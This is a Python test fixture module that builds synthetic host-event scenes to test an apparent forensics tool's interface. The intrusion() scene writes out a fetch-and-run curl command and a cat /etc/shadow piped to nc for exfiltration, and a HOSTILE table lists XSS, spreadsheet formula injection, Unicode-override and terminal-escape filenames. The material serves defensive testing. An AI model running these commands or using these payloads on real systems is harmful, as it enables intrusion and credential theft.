"""Small hosts whose every event is known, for testing the UI's own behaviour."""

from backtrail_ingest.stream.events import Loss
from tests.support.scene import Scene

HOSTILE = {
    "/srv/odd/<img src=x onerror=alert(1)>.txt": "<img src=x onerror=alert(1)>.txt",
    "/srv/odd/invoice\u202efdp.sh": "invoice\\u202efdp.sh",
    "/srv/odd/\x1b[2Jwiped\nline": "\\x1b[2Jwiped\\nline",
    "/srv/odd/=cmd|calc!A1": "=cmd|calc!A1",
    b"/srv/odd/caf\xe9": "caf\\xe9",
}
"""Each path, and how its name must show."""


def intrusion():
    web = Scene("web1")
    www = {"uid": 33, "user": b"www-data", "cwd": b"/var/www"}
    httpd = web.process("/usr/sbin/httpd", "-k", "start", pid=400, **www)
    web.read(httpd, web.file("/etc/httpd.conf"))
    web.read(httpd, web.accept(httpd, ("10.0.0.5", 80), ("203.0.113.9", 51000)))
    shell = web.spawn(httpd, "/bin/sh", "-c", "curl -o /tmp/.part http://198.51.100.7/x; sh /tmp/run.sh", **www)
    curl = web.spawn(shell, "/usr/bin/curl", "-o", "/tmp/.part", "http://198.51.100.7/x", **www)
    web.read(curl, web.connect(curl, ("10.0.0.5", 40000), ("198.51.100.7", 80)))
    script = web.create(curl, "/tmp/.part")
    web.rename(curl, script, "/tmp/.part", "/tmp/run.sh")
    web.exit(curl)
    web.wait(600)
    dash = web.spawn(shell, "/bin/dash", "/tmp/run.sh", **www)
    web.read(dash, script)
    cat, nc = (
        web.spawn(dash, "/bin/cat", "/etc/shadow", **www),
        web.spawn(dash, "/bin/nc", "198.51.100.8", "443", **www),
    )
    pipe = web.pipe()
    web.read(cat, web.file("/etc/shadow", mode=0o100600))
    web.write(cat, pipe)
    web.read(nc, pipe)
    web.write(nc, web.connect(nc, ("10.0.0.5", 40001), ("198.51.100.8", 443)))
    web.create(web.process("/usr/bin/mysqldump", "-phunter2-secret"), "/var/backups/shop.sql")
    web.create(web.process("/usr/bin/backup"), "/var/backups/bystander.tar")
    return web


def hostile_names():
    odd = Scene("odd1")
    tar = odd.process("/bin/tar", "cf", "/srv/odd.tar", "\x1b]0;title\x07")
    for path in HOSTILE:
        odd.read(tar, odd.file(path))
    odd.create(tar, "/srv/odd.tar")
    odd.batcher.lose(Loss("lost_events", 17, odd.batcher.envelope.base, odd.now))
    return odd


def crowd():
    """A build of exactly 500 nodes, and a program that leaves many like files."""
    build = Scene("build1")
    linker = build.process("/usr/bin/ld")
    for unit in range(83):
        compiler = build.process("/usr/bin/cc", f"unit{unit}.c")
        for part in range(4):
            build.read(compiler, build.file(f"/src/unit{unit}/part{unit}-{part}.c"))
        build.read(linker, build.create(compiler, f"/src/unit{unit}.o"))
    build.create(linker, "/src/program")
    unpacker = build.process("/usr/bin/unzip")
    for number in range(150):
        build.create(unpacker, f"/opt/unpacked/page{number}.html")
    return build
